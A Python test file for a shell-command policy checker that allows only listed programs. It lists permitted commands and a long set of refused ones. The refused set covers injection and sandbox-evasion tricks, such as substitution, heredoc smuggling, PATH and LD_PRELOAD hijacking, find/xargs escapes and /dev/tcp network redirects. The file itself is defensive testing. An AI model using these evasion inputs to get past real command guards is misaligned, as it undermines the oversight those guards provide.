# ruff: noqa: SIM905
"""These commands are only judged, never run."""

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from callgate.policy.checks.shell import check_shell

PROGRAMS = [
    *"echo date ls cat grep wc cd env xargs sudo find sh bash eval timeout printf export read test true set".split(),
    *("git status", "git log", "bash build.sh"),
]


def cases(text):
    """One command on each line, with ⏎ for a line break inside it."""
    return [line.replace("⏎", "\n") for line in text.strip().split("\n")]


ALLOWED = r"""
echo $(date)
echo "today is $(date +%F), $USER" `date`
ls -la *.py | grep -v test | wc -l
cd src && ls || echo 'no; rm -rf /' ; date &
"ls" -l; l\s; 'l's
ls 2>/dev/null >&2 2>&1
ls > /dev/null 2>&1
ls &>/dev/null
wc -l < a.txt
grep a$ b
ls\⏎ -l
cat <(ls) <<< "$HOME"
FOO=bar LANG=C ls
x=$(date); echo "${x:-none}" ${#x} ${x%.txt}
export NODE_ENV=test
git status --short
git log --format="%h %s" -n 5 HEAD~3..HEAD
git log @{u}..
ls # rm -rf /
ls \⏎  -l
ls &&⏎  date⏎⏎echo é
cat <<'EOF'⏎$(rm x) `rm x`⏎EOF
cat <<EOF⏎hello $USER $(date)⏎EOF⏎ls
cat <<EOF | wc -l⏎a⏎EOF
cat <<-EOF⏎	a⏎	EOF
echo "$(cat <<'EOF'⏎A message (with brackets).⏎⏎More.⏎EOF⏎)"
for f in a b *.txt; do echo "$f"; done
if [ -f a.txt ]; then cat a.txt; else echo no; fi
while read -r line; do echo "$line"; done < a.txt
case "$x" in a) ls;; *) date;; esac
(cd a; ls) | { cat; }
f() { ls; }; f
env -i A=1 timeout -s KILL 5 sudo -u dana ls
ls | xargs -n1 -I{} echo {}
find . -name '*.py' -exec grep -l x {} \;
find . -type f -exec wc -l {} +
bash -c 'ls | wc -l'
sh -ec "echo hi"
bash build.sh --fast
eval ls -l
set -euo pipefail; ! ls
echo $((1 + 2)) {a,b} {1..3} $'a\n' a#b "a\"b" "" "5$"
grep -E "^a$|b$" a.txt
printf '%s\n' "$x"
echo "a⏎b" a\ b = == -
"""
REFUSED = r"""
rm x
"r"m x
r\m x
$'\x72m' x
/bin/ls
./ls
l*
{rm,x}
{ls,} x
x=rm; $x y
ls$IFS-l
$(echo rm) x
ls; rm x
ls & rm x
ls | rm x
ls⏎rm x
ls⏎\rm x
ls⏎\⏎rm x
echo $(rm x)
echo "`rm x`"
echo `echo \`rm x\``
echo `ls` `rm x`
echo `ls #`; rm x
echo ${x:-$(rm x)}
echo ${x:-`rm x`}
echo "${x:-'$(rm x)'}"
echo ${x@P}
echo ${!x}
echo ${a[x]}
echo ${x:y}
echo $((x))
echo $[x]
echo "$[x]"
echo "$\⏎(rm x)"
((x))
((ls))
[[ $x -eq 1 ]]
[[ -v 'a[$(rm x)]' ]]
[ a > b ]
test -v 'a[$(rm x)]'
printf -v 'a[$(rm x)]' y
read 'a[$(rm x)]'
a['$(rm x)']=1
RANDOM='a[$(rm x)]'
cat <(rm x)
ls > >(rm x)
cat <<< $(rm x)
cat <<EOF⏎$(rm x)⏎EOF
cat <<EOF⏎`rm x`⏎EOF
cat <<EOF⏎  $(rm x)⏎EOF
cat <<-EOF⏎	$(rm x)⏎	EOF
cat <<EOF⏎EO\⏎F⏎rm x⏎EOF
cat <<E"O"F⏎EOF⏎rm x⏎E"O"F
cat <<EOF⏎ EOF⏎echo '⏎EOF⏎rm x⏎'
cat <<EOF; rm x⏎EOF
cat <<EOF | rm x⏎a⏎EOF
cat <<EOF > a⏎b⏎EOF
echo $(cat <<'EOF'⏎EOF) $(rm x⏎EOF⏎)
echo \ #; rm x
echo a\⏎#; rm x
echo "a"#; rm x
echo $(ls)#; rm x
ls\⏎of
echo $'\\'; rm x #'
f() { rm x; }; f
ls() { date; }; ls
true || rm() { ls; }; rm x
(rm() { ls; }); rm x
rm() { ls; }; env rm x
f() { f | f & }; f
PATH=. ls
PATH+=:. ls
LD_PRELOAD=a.so ls
export PATH=.
export "PATH"=.
export -n x
env BASH_ENV=a bash -c ls
for PATH in .; do ls; done
read PATH
echo ${PATH:=.}
GIT_PAGER=rm git log
env rm x
env -S 'rm x'
env -u ls rm
sudo -u ls rm x
sudo -s
sudo -u 0<<<a ls rm
timeout 5 rm x
time rm x
ls | xargs rm
ls | xargs env
ls | xargs -I ls ls
ls | xargs -I{} sh -c 'echo {}'
find . -exec rm {} \;
find . -exec {} \;
find . -exec ls \; -exec rm {} +
find . -name -exec -o -exec rm {} \;
find . 2>/dev/null -exec rm {} \;
find . -delete
find . $x
find . {-exec,rm} x \;
sh -c 'rm x'
sh -c "$x"
sh -c -- 'rm x'
echo rm x | sh
bash a.sh
eval 'rm x'
eval echo '$(rm x)'
set -k
git push
git
git $x
git -c a=b status
git >/dev/null push status
ls > a
ls >> a
ls &> a
ls >& a
ls >| a
ls <> a
> a
ls {PATH}>/dev/null
cat < /dev/tcp/example.com/80
cat < $x
coproc rm x
echo 'a
ls |
x=a -rm<<'E'⏎a⏎E
"""


@pytest.mark.parametrize("command", cases(ALLOWED))
def test_commands_of_listed_programs_pass(command):
    assert check_shell(command, PROGRAMS) is None


@pytest.mark.parametrize("command", cases(REFUSED))
def test_commands_that_could_do_more_are_refused(command):
    assert check_shell(command, PROGRAMS)


@pytest.mark.parametrize(
    "value",
    [
        "",
        [],
        [1],
        None,
        "ls\r#; rm x",
        "ls\0",
        "ls\u00a0-l",
        "ls " * 20_000,
        "$(" * 5000,
        "eval " * 99 + "ls",
        "cat <<A " * 99,
    ],
    ids=lambda value: repr(value)[:12],
)
def test_odd_values_are_refused(value):
    assert check_shell(value, PROGRAMS)


def test_a_list_is_one_program_and_no_shell():
    assert check_shell(["echo", "$(rm x); rm y"], PROGRAMS) is None
    assert "'rm'" in check_shell(["bash", "-c", "rm x"], PROGRAMS)
    assert "'git push'" in check_shell(["git", "push"], PROGRAMS)


def test_writing_can_be_allowed_but_not_the_network():
    assert check_shell("cat > a.txt <<'EOF'\nb\nEOF\ncat a.txt >> b.txt", ["cat", ">"]) is None
    assert check_shell("cat a > /dev/t'c'p/example.com/80", ["cat", ">"])


def test_text_that_would_crash_the_grammar_never_reaches_it():
    for point in range(0x10000, 0x110000, 0x1000):
        assert check_shell(f"echo {{{chr(point)}}} '日本' \"$x→\" 😀", ["echo"]) is None
    for count in range(17, 170, 8):
        assert "`<<`" in check_shell("cat " + "<<a" * count, ["cat"])


def test_a_long_chain_passes():
    assert check_shell(" && ".join(["ls"] * 60), ["ls"]) is None


def test_a_refusal_holds_no_credential():
    token = "ghp" + "_" + "a1B2c3" * 6
    assert "a1B2c3" not in check_shell(token, ["ls"]) + check_shell(f"echo ${{x@{token}}}", ["echo"])


PIECES = (
    r"""ls echo cat env find -exec sh -c ' " ` $( ) ( { } ${ $ \ ; & | < > << EOF # = x [ ] 2 for in do done""".split()
)


@settings(derandomize=True, max_examples=600, deadline=None, database=None)
@given(st.lists(st.sampled_from([*PIECES, " ", "\n"]) | st.text(max_size=1), max_size=10).map("".join))
def test_nothing_raises_and_no_prefix_hides_a_later_program(text):
    assert isinstance(check_shell(text, PROGRAMS), str | None)
    assert check_shell(f"echo {text}\n\nrm x", PROGRAMS)
